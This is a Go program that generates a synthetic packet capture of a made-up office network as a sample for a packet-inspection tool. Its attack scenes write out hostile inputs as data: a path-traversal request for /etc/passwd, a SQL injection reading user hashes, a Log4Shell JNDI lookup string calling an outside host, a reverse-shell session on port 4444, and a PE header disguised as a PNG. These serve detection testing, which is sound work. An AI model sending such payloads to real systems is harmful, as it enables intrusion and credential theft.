// Sample writes examples/sample.pcap: a few minutes in a made-up office, in
// which a web server is scanned and broken into. The addresses and names are
// those set aside for documentation.
package main

//go:generate go run . ../sample.pcap

import (
	"fmt"
	"log"
	"net"
	"os"
	"strings"
	"time"

	"github.com/google/gopacket"
	"github.com/google/gopacket/layers"

	"github.com/dpimatch/dpimatch/internal/testkit/synth"
)

const (
	desk     = "192.0.2.23"
	resolver = "192.0.2.53"
	shop     = "192.0.2.80"
	files    = "198.51.100.21"
	outsider = "203.0.113.66"

	browser = "Mozilla/5.0 (X11; Linux x86_64)"
)

func main() {
	if len(os.Args) != 2 {
		log.Fatal("usage: sample FILE")
	}
	if err := os.WriteFile(os.Args[1], sample(), 0o644); err != nil {
		log.Fatal(err)
	}
}

func sample() []byte {
	var c synth.Capture
	for _, scene := range []func(*synth.Capture){browsing, fileUpload, probing, breakIn, download} {
		scene(&c)
		c.Wait(40 * time.Second)
	}
	return c.Pcap()
}

// browsing raises no alert.
func browsing(c *synth.Capture) {
	query, answer := lookup("shop.example.com", shop)
	c.UDP(desk+":53124", resolver+":53").Client(query).Server(answer)
	c.ICMP(desk, shop, 8, 0, "are you there?")
	c.ICMP(shop, desk, 0, 0, "are you there?")
	c.TCP("[2001:db8::23]:50110", "[2001:db8::80]:80").Open().
		Client(get("/", browser)).Server(reply("200 OK", "text/html", "<h1>Teapots</h1>")).
		Client(get("/search?q=union+jack+teapot", browser)).Server(reply("200 OK", "text/html", "<p>3 teapots</p>")).
		Close()
}

func fileUpload(c *synth.Capture) {
	c.TCP(desk+":50122", files+":21").Open().
		Server("220 files.example.net\r\n").
		Client("USER reports\r\n").Server("331 Password, please\r\n").
		Client("PASS example-only\r\n").Server("230 Logged in\r\n").
		Client("QUIT\r\n").Server("221 Bye\r\n").
		Close()
}

func probing(c *synth.Capture) {
	refusal := reply("404 Not Found", "text/plain", "not found\n")
	c.TCP(outsider+":41001", shop+":80").Open().Client(get("/", "Nikto/2.5.0")).Server(refusal).Close()

	// The path is cut into segments of 16 bytes, so only reassembly shows it.
	cut := c.TCP(outsider+":41002", shop+":80").Open()
	cut.MSS = 16
	cut.Client(get("/view?page=../../../../etc/passwd", browser))
	cut.MSS = 1460
	cut.Server(refusal).Close()

	c.TCP(outsider+":41003", shop+":80").Open().
		Client(get("/item?id=7%27%20UNION%20SELECT%20name,hash%20FROM%20users--", browser)).Server(refusal).Close()
}

func breakIn(c *synth.Capture) {
	c.TCP(outsider+":41004", shop+":8080").Open().
		Client(get("/", "${jndi:ldap://"+outsider+"/a}")).Server(reply("200 OK", "text/plain", "ok\n")).Close()
	c.Wait(2 * time.Second)
	c.TCP(shop+":38800", outsider+":4444").Open().
		Server("id\n").Client("uid=33(www-data) gid=33(www-data) groups=33(www-data)\n").Close()
}

// download fetches the two signatures of a Windows program, and no code.
func download(c *synth.Capture) {
	header := "MZ" + strings.Repeat("\x00", 58) + "\x40\x00\x00\x00" + "PE\x00\x00"
	c.TCP(desk+":50140", shop+":80").Open().
		Client(get("/logo.png", browser)).Server(reply("200 OK", "image/png", header)).Close()
}

func get(uri, agent string) string {
	return fmt.Sprintf("GET %s HTTP/1.1\r\nHost: shop.example.com\r\nUser-Agent: %s\r\n\r\n", uri, agent)
}

func reply(status, contentType, body string) string {
	return fmt.Sprintf("HTTP/1.1 %s\r\nContent-Type: %s\r\nContent-Length: %d\r\n\r\n%s", status, contentType, len(body), body)
}

func lookup(name, address string) (query, answer string) {
	message := layers.DNS{ID: 4711, RD: true, Questions: []layers.DNSQuestion{{Name: []byte(name), Type: layers.DNSTypeA, Class: layers.DNSClassIN}}}
	query = encode(&message)
	message.QR, message.RA = true, true
	message.Answers = []layers.DNSResourceRecord{{Name: []byte(name), Type: layers.DNSTypeA, Class: layers.DNSClassIN, TTL: 300, IP: net.ParseIP(address)}}
	return query, encode(&message)
}

func encode(message *layers.DNS) string {
	buffer := gopacket.NewSerializeBuffer()
	if err := message.SerializeTo(buffer, gopacket.SerializeOptions{FixLengths: true}); err != nil {
		log.Fatal(err)
	}
	return string(buffer.Bytes())
}
